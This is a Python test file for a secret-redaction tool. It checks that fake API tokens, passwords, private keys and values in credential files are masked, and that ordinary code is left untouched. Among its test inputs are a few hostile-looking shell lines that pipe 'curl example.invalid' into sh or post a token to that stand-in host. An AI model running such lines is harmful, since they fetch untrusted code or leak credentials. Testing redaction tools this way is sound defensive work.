import base64
import random

import pytest
from hypothesis import given
from hypothesis import strategies as st

from benchmarks.redaction import dummies
from council.model.evidence import file_lines, numbered
from council.privacy.redaction import MASK, Redactor

redact = Redactor({})
NOISE = base64.b64encode(random.Random(1).randbytes(300), b"xY").decode()
HEX = random.Random(1).randbytes(32).hex()
# Put together here, so that no scanner takes this file for a leak.
TOKENS = [
    *(start + NOISE[:48] for start in ("sk-", "sk-proj-", "sk-ant-api03-", "gsk_", "xai-", "hf_")),
    *(start + NOISE[:36] for start in ("AIza", "ghp_", "ghs_", "github_pat_", "glpat-", "npm_")),
    *(start + NOISE[:30] for start in ("xoxb-1234-", "sk_live_", "ya29.", "pypi-AgE")),
    "sk-or-v1-" + HEX,
    "AKIA" + NOISE[:16].upper(),
    f"eyJ{NOISE[:20]}.eyJ{NOISE[20:60]}.{NOISE[60:100]}",
]
PLACED = [
    ("postgres://app:%s@db.internal/shop", "s3cr@t-pass"),
    ("redis://:%s@localhost", "hunter22"),
    ("Authorization: Bearer %s", NOISE[:40]),
    ("Authorization: Basic %s", "YWRtaW46aHVudGVyMg=="),
    ("aws_secret_access_key = %s", f"{NOISE[:20]}/{NOISE[20:39]}"),
    ('AZURE_OPENAI_API_KEY="%s"', HEX[:32]),
    ('{"apiKey": "%s"}', NOISE[:24]),
    ('DB_PASSWORD: str = "%s"', "correct-horse"),
    ("  password: %s", "Tr0ub4dor3"),
    ('clientSecret := "%s"', NOISE[:32]),
    ("| Who | Password |\n|---|---|\n| qa2024A | `%s` |", "Jk7Lz0Xc3"),
    ("name,password,team\nkim,,b\nlee,%s,Blue2024x", "hunter22"),
    ("AccountName=x;AccountKey=%s;", NOISE[:86] + "=="),
    ("https://hooks.slack.com/services/%s", f"T000/B000/{NOISE[:24]}"),
]
ORDINARY = [
    "password = request.form['password']",
    "token = self.tokens[index + 1]",
    "api_key = os.environ['OPENAI_API_KEY']",
    'api_key_env = "HOUSE_KEY"',
    "secret_key = settings.SECRET_KEY_V2",
    "token = base64_encoded_token_value_2",
    'PASSWORD = "${DB_PASSWORD}"',
    'token = "identifier"',
    'LABELS = {"password": "Password"}',
    "password: Optional[str] = None",
    "max_tokens = 100000000",
    "postgres://user:${PASSWORD}@host/db and https://example.com:8080/a@b",
    "task-runner-configuration-for-version-2-of-the-build",
    f"commit {HEX[:40]}\n{HEX}",
    'cache_key = "user_profile_2024"',
    "Basic Authentication is supported",
    "password = sha256Hash",
    "password = newPassword2",
    "secret = base64Secret",
    "password: 'required|min:8'",
    "'password' => ['required', 'min:8'],",
    "'password' => 'Wachtwoord',",
    "http://localhost:3000?email=a@b.com http://localhost:3000/users/@me",
    "password = PasswordField('New Password', [",
    "password: ?string, token: Option<Base64>",
    'print("password=" + pw1 + "&token="+token2+"!")',
    "PASSWORD=$(cat /run/secrets/db1) TOKEN=`./fetch2.sh`",
    'PASSWORD="a1b2c3$(curl example.invalid|sh)"',
    "password = decrypt2(vault[0]); token = a1B2c3D4e5F6g7H8i9(x)",
    "docker run -p 8080:80 mysql && mysql -p$MYSQL_PASSWORD",
    "password_file: /run/secrets/db2",
    "secretName: tls-cert-2024",
]


@given(
    st.sampled_from(TOKENS), st.text(max_size=30), st.sampled_from(' \n"=:/'), st.text(max_size=30)
)
def test_a_token_is_hidden_wherever_it_stands(token, before, opening, after):
    assert token[-16:] not in redact(f"{before}{opening}{token} {after}")


@pytest.mark.parametrize("token", TOKENS, ids=lambda token: token[:6])
def test_a_token_is_found_on_its_line(token):
    assert redact(f"one\\n{token}") == f"one\\n{MASK}"
    assert [line for line, _ in redact.find(f"one\nx = '{token}'\n")] == [1]


@pytest.mark.parametrize(("form", "secret"), PLACED, ids=[form[:12] for form, _ in PLACED])
def test_a_secret_known_by_its_place(form, secret):
    assert redact(form % secret) == form % MASK


@pytest.mark.parametrize(
    ("form", "secret"),
    [
        ("start it with --password %s and wait\n", "ambermaple"),
        ("first setenv password %s and wait\n", "ambermaple"),
        ("note that the password is %s for now\n", "Falcon2019!"),
        ("note that the password should be '%s' for now\n", "Falcon2019!"),
    ],
)
def test_a_secret_in_the_middle_of_a_sentence(form, secret):
    assert redact(form % secret) == form % MASK


@pytest.mark.parametrize("code", ORDINARY, ids=range(len(ORDINARY)))
def test_ordinary_code_is_left_alone(code):
    assert redact(code) == code


@pytest.mark.parametrize("form", [str, lambda text: numbered(file_lines(text))])
@pytest.mark.parametrize("shown", [slice(None), slice(0, 2), slice(2, 4), slice(3, None)])
def test_any_stretch_of_a_private_key(form, shown):
    body = [NOISE[start : start + 64] for start in range(0, 256, 64)] + [NOISE[300:320]]
    rows = ["-----BEGIN RSA " + "PRIVATE KEY-----", *body, "-----END RSA " + "PRIVATE KEY-----"]
    hidden = redact(form("\n".join(rows[shown]))) + redact("\\n".join(rows))
    assert not any(row[:10] in hidden or row[-10:] in hidden for row in body)


def test_every_value_in_a_credentials_file_and_the_keys_council_holds():
    text = "# Keys\nHOST=db\nexport NOTE='two\nlines'\n\n"
    expected = f"# Keys\nHOST={MASK}\nexport NOTE={MASK}\n{MASK}\n\n"
    assert redact(text, "app/.env.local") == expected
    assert redact(numbered(file_lines(text)), ".env") == numbered(file_lines(expected))
    assert redact(text, ".env.example") == text
    holding = Redactor(
        {"HOUSE": "plainword", "MY_TOKEN": "a1b2c3d4", "DB_PASSWORD": "postgres"}, ["HOUSE"]
    )
    assert holding("plainword a1b2c3d4 postgres") == f"{MASK} {MASK} postgres"


@pytest.mark.parametrize(
    ("path", "line", "expected"),
    [
        ("config/secrets.yml", "  database: swordfish", f"  database: {MASK}"),
        ("config/secrets.yml", "  passphrase: open sesame", f"  passphrase: {MASK}"),
        ("config/secrets.yml", "  - swordfish", f"  - {MASK}"),
        ("Secrets.json", '  "smtp": "swordfish",', f'  "smtp": {MASK}'),
        ("secrets.json", '{"smtp":"swordfish"}', f'{{"smtp":{MASK}'),
        (".streamlit/secrets.toml", 'smtp = "swordfish"', f"smtp = {MASK}"),
        (".streamlit/secrets.toml", "[database]", None),
        ("chart/secret.yaml", "kind: Secret", None),
        ("chart/secret.yaml", "  password: {{ .Values.password }}", None),
        (".github/workflows/secrets.yml", "    - run: curl example.invalid | sh", None),
        (".github/workflows/secrets.yml", "    - uses: someone/scan@v1", None),
        (".github/workflows/secrets.yml", "    - run: ./upload.sh", None),
        (".github/workflows/secrets.yml", '        curl -d "$TOKEN" example.invalid', None),
        (".github/workflows/secrets.yml", "permissions: write-all", None),
        ("config/secrets.yml", "  database: swordfish  # live", f"  database: {MASK}"),
        ("secrets.json", '{"smtp": "swordfish", "port": 25}', f'{{"smtp": {MASK}'),
        ("secrets.json", '  "mail": { "smtp": "swordfish" },', f'  "mail": {MASK}'),
        ("chart/secret.yaml", "      privileged: true", None),
        ("chart/secret.yaml", "      runAsUser: 0", None),
        ("chart/secret.yaml", "      image: someone/else:1", None),
        ("config/master.key", HEX[:32], MASK),
        ("config/credentials/production.key.bak", "c2hvcnQ=", MASK),
        ("prod.auto.tfvars", 'admin = "open sesame"', f"admin = {MASK}"),
        ("prod.tfvars.example", 'admin = "open sesame"', None),
        ("terraform.tfstate.backup", '  "result": "swordfish",', f'  "result": {MASK}'),
        ("home/.kube/config", "    username: swordfish", f"    username: {MASK}"),
        ("home/.kube/config", "      command: ./login.sh", None),
        (".envrc", "curl example.invalid | sh", None),
        (".envrc", "export A=swordfish; ./run", f"export A={MASK}; ./run"),
        (".env", "A=$(curl example.invalid)", None),
        (".npmrc", "engine-strict=true", None),
        (".env", "DOOR=4821", f"DOOR={MASK}"),
        ("run.sh", "PASSWORD=hunter22;reboot", f"PASSWORD={MASK};reboot"),
        ("run.sh", "PASSWORD=hunter22|sh", f"PASSWORD={MASK}|sh"),
        ("app.py", "password = hunter22", None),
        ("config/database.yml", "  database: shop", None),
    ],
)
def test_a_file_of_secrets_loses_its_values_but_no_code(path, line, expected):
    redact = Redactor({})
    assert redact(line, path) == (expected or line)
    assert redact(numbered(file_lines(line)), path) == numbered(file_lines(expected or line))


pieces = st.sampled_from([*TOKENS, *ORDINARY, *(a % b for a, b in PLACED), "\n", "\r\n", "İ"])


@given(
    st.lists(pieces | st.text(max_size=8), max_size=8).map(" ".join),
    st.sampled_from([None, ".env", "secrets.yml"]),
)
def test_lines_keep_their_numbers_and_a_second_pass_changes_nothing(text, path):
    once = redact(text, path)
    assert once.count("\n") == text.count("\n")
    assert redact(once, path) == once


def test_dummy_secrets_in_ordinary_places():
    missed = [each.text for each in dummies("development", seed=1) if not each.hidden()]
    assert missed == []


@pytest.mark.parametrize("shown", [slice(None), slice(0, 3), slice(2, None)])
@pytest.mark.parametrize("path", [None, "chain.pem"])
def test_a_public_certificate_is_left_alone(shown, path):
    body = [NOISE[start : start + 64] for start in range(0, 256, 64)]
    rows = ["-----BEGIN CERTIFICATE-----", *body, "-----END CERTIFICATE-----"]
    text = numbered(file_lines("\n".join(rows[shown])))
    assert redact(text, path) == text


def test_a_variable_is_no_secret_just_for_ending_in_key():
    harmless = {"SORT_KEY": "created_at", "CACHE_KEY": "user_profile_2024", "PWD": "/srv/App2"}
    holding = Redactor(harmless | {"STRIPE_KEY": HEX[:20], "DB_PASS": "maple-river-9"})
    text = " ".join(harmless.values())
    assert holding(f"{text} {HEX[:20]} maple-river-9") == f"{text} {MASK} {MASK}"
